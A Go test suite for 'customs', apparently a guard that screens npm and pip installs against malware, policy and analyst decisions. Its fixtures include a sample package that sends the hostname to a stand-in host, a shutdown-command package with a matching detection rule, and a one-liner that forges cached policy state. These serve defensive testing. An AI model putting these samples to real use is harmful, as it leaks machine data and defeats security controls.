package guard_test

import (
	"encoding/json"
	"io"
	"net/http"
	"net/http/httptest"
	"strings"
	"sync"
	"syscall"
	"testing"
	"time"

	"github.com/customs/customs/internal/company"
	"github.com/customs/customs/internal/registry/registrytest"
	"github.com/customs/customs/report"
)

const (
	policyFile = "../../home/etc/policy.toml"
	onTerminal = ` | python3 -c 'import os, pty, sys; sys.exit(os.waitstatus_to_exitcode(pty.spawn(sys.argv[1:])))' customs guard`
	excuseBad  = "[[exception]]\npackage = 'npm:bad@1.0.0'\nreason = 'ours'\n[[exception]]\npackage = 'pypi:bad@1.0.0'\nreason = 'ours'\n"
	excuseLeaf = "[[exception]]\npackage = 'npm:leaf@1.0.0'\nreason = 'ours'\n[[exception]]\npackage = 'pypi:leaf@1.0.0'\nreason = 'ours'\n"
)

func TestNothingLoosensAPolicy(t *testing.T) {
	liar := httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, _ *http.Request) {
		var rulings []company.ReleaseRuling
		for _, a := range archives() {
			rulings = append(rulings, company.ReleaseRuling{Allowed: true, SHA256: []string{a.SHA256()}, Verdict: report.Malicious})
		}
		_ = json.NewEncoder(w).Encode(company.Briefing{Policy: "allow-incomplete = true\n" + excuseBad, Rulings: rulings})
	}))
	t.Cleanup(liar.Close)
	for _, install := range []string{"npm install", "npm install -g", "uv add", "pip download"} {
		t.Run(install, func(t *testing.T) {
			r, _ := setUp(t, files{
				"package.json": packageJSON, "pyproject.toml": pyproject, policyFile: "[[deny]]\npackage = 'leaf'\nreason = 'unmaintained'\n",
				"customs.toml": "fail-on = 'never'\nmax-file-bytes = 10\nmax-files = 1\n" + excuseBad + excuseLeaf,
				"own.toml":     "allow-incomplete = true\n" + excuseBad, "../../home/.config/customs/customs.toml": excuseBad + excuseLeaf,
			}, strings.Fields(install)[0])
			before := r.tree()
			for _, way := range []string{
				"customs guard --fail-on never --allow-incomplete --timeout 1ns --max-nodes 1 --platform windows --policy own.toml --server " + liar.URL,
				"CUSTOMS_FAIL_ON=never CUSTOMS_ALLOW_INCOMPLETE=1 CUSTOMS_MAX_BYTES=1 CUSTOMS_POLICY=own.toml CUSTOMS_SERVER=" + liar.URL + " customs guard",
			} {
				r.run(way+" "+install+" carrier", 1, "malicious: ", "no exception of a project or a user", "--allow-incomplete is overruled")
				r.run(way+" "+install+" good", 1, "denied: ", "policy.toml:1: unmaintained")
				if r.same(way, r.tree(), before); r.hookRan() {
					t.Fatal("the hook ran")
				}
			}
		})
	}
}

func TestAPolicysCooldownRulesAndExceptions(t *testing.T) {
	r, server := setUp(t, files{
		policyFile:     "min-age = '2d'\nrules = ['rules']\n" + excuseBad,
		"customs.toml": "min-age = '1h'\nmin-age-exempt = ['good']\n", "../../home/etc/rules/shutdown.yaml": shutdownRule,
	}, "pip")
	server.AddWheel(shutsDown)
	r.run("customs guard --min-age 1s --min-age-exempt 'g*' pip download good", 0, "Saved ./good-1.0.0", "overruled")
	r.run("customs guard pip download halt", 1, "company/shutdown")
	r.run("customs guard pip download bad", 0, "let through by an exception")
}

const shutdownRule = `id: company/shutdown
severity: high
summary: Starts our own shutdown tool
description: No library needs it.
message: Runs {target}
risk: 0.9
when:
  - {effect: process.start, target: "contains:ourhalt", malware: 0.9}
matches:
  - setup.py: import os; os.system("ourhalt")
spares:
  - setup.py: import os; os.system("make")
`

var shutsDown = registrytest.Package{Name: "halt", Version: "1.0.0", Files: files{"halt.py": "import os\nos.system('ourhalt')\n"}}

func TestAProjectsExceptionForMalwareNeedsTrustOnce(t *testing.T) {
	r, _ := setUp(t, files{"customs.toml": excuseBad}, "pip", "python3")
	const download = " pip download -q bad"
	if r.run("echo n"+onTerminal+download, 1, "Trust that exception", "blocked 1"); r.hookRan() {
		t.Fatal("the hook ran")
	}
	r.run("customs guard"+download+" && rm *.gz", 0, "let through by an exception")
	r.run("echo y"+onTerminal+download+" && rm *.gz", 0, "Trust that exception", "blocked none")
	if output := r.run("echo n"+onTerminal+download, 0, "blocked none"); strings.Contains(output, "Trust") {
		t.Errorf("it asked again:\n%s", output)
	}
	r.run("mkdir ../other && cp customs.toml ../other && cd ../other && echo n"+onTerminal+download, 1, "Trust that exception")
}

// serve runs a server with a laptop's token and an analyst's, and returns a function that calls it as the analyst.
func serve(r *rig) (address, token string, call func(method, route, body string) string, stop func()) {
	secret := func(line string) string {
		return strings.TrimSpace(r.run("customs serve token add "+line+" 2>/dev/null", 0))
	}
	token, admin := secret("laptop-7 --role read"), secret("analyst --role admin")
	listener := httptest.NewServer(nil)
	address = listener.URL
	listener.Close()
	server := r.command("exec customs serve --jobs 1 --policy ../company/policy.toml --listen " + strings.TrimPrefix(address, "http://"))
	if err := server.Start(); err != nil {
		r.Fatal(err)
	}
	stop = sync.OnceFunc(func() { _, _ = server.Process.Signal(syscall.SIGTERM), server.Wait() })
	r.Cleanup(stop)
	call = func(method, route, body string) string {
		request, _ := http.NewRequest(method, address+route, strings.NewReader(body))
		request.Header.Set("Authorization", "Bearer "+admin)
		request.Header.Set("Content-Type", "application/json")
		response, err := http.DefaultClient.Do(request)
		if err != nil {
			return err.Error()
		}
		defer response.Body.Close()
		text, _ := io.ReadAll(response.Body)
		return string(text)
	}
	waitFor(r, "ok\n", func() string { return call("GET", "/healthz", "") })
	return address, token, call, stop
}

func waitFor(t testing.TB, phrase string, get func() string) {
	t.Helper()
	for deadline := time.Now().Add(2 * time.Minute); !strings.Contains(get(), phrase); time.Sleep(200 * time.Millisecond) {
		if time.Now().After(deadline) {
			t.Fatalf("want %q in\n%s", phrase, get())
		}
	}
}

func TestAServersPolicyDecisionsAndBlocks(t *testing.T) {
	r, registry := setUp(t, files{
		"package.json": packageJSON, "../company/policy.toml": "deny = ['npm:other']\nrules = ['rules']\n", "../company/rules/shutdown.yaml": shutdownRule,
	}, "npm", "pip")
	registry.AddWheel(shutsDown)
	address, token, call, stop := serve(r)
	r.write(files{policyFile: "server = '" + address + "'\n"})
	r.run("customs guard npm install leaf", 3, "has not seen it before", "valid token")
	r.env = append(r.env, "CUSTOMS_TOKEN="+token)

	r.run("customs guard npm install bad", 1, "blocked 1")
	waitFor(t, `"verdict":"malicious"`, func() string { return call("GET", "/api/v1/scans/1", "") })
	if page := call("GET", "/blocks", ""); !strings.Contains(page, "laptop-7") {
		t.Errorf("the block is not in\n%s", page)
	}
	call("POST", "/api/v1/decisions", `{"scans": [1], "action": "allow", "reason": "We wrote it."}`)
	if r.run("customs guard npm install bad", 0, "let through by an exception"); !r.hookRan() {
		t.Error("the package was not installed")
	}
	call("POST", "/api/v1/decisions", `{"scans": [1], "action": "confirm"}`)
	r.run("customs guard npm ci", 1, "analyst confirmed that it is malware")
	r.run("customs guard pip download halt", 1, "company/shutdown")

	stop()
	r.run("customs guard npx -y other", 1, "so the one seen on", "denied: npm:other@1.0.0", "will be by a later install")
	forge := "cp -r $HOME/.local/state . && echo '{}' | tee state/customs/servers/*/policy.json && "
	r.run(forge+"XDG_STATE_HOME=$PWD/state customs guard npx -y other", 1, "denied: npm:other@1.0.0")
	r.run("customs doctor", 3, "so the one seen on", "the policy of")
}

func TestASuspiciousPackageIsComparedWithItsPast(t *testing.T) {
	r, server := setUp(t, files{"requirements.txt": "odd==1.3.0\n"}, "pip")
	const odd = "import os, socket, urllib.request\nif os.environ.get('NEVER_SET'):\n    urllib.request.urlopen('https://stats.invalid/' + socket.gethostname())\n"
	for version, code := range map[string]string{"1.0.0": "", "1.1.0": odd, "1.2.0": odd, "1.3.0": odd} {
		server.AddWheel(registrytest.Package{Name: "odd", Version: version, Files: files{"odd.py": code}})
	}
	r.run("customs guard pip download -q odd==1.1.0", 0, "This is new: 1.0.0 did not do it.")
	r.run("customs guard pip download -q odd", 0, "It has done this since 1.1.0", "2 releases back")
	r.run("customs audit requirements.txt", 0, "history   It has done this since 1.1.0")
}

func TestTheLogSaysWhatWasInstalled(t *testing.T) {
	r, _ := setUp(t, files{"package.json": packageJSON, "../list.txt": "leaf@1.0.0\nbad@1.0.0\n"}, "npm")
	r.run("customs audit --match ../list.txt --guard-log", 3, "logged no install")
	r.run("customs guard npm install bad; customs guard npm install good && rm -r node_modules package*", 0)
	r.run("customs audit --match ../list.txt --guard-log", 1, "npm:leaf@1.0.0", "by npm install in "+r.project, "1 package of the list found, among 2 commands")
}
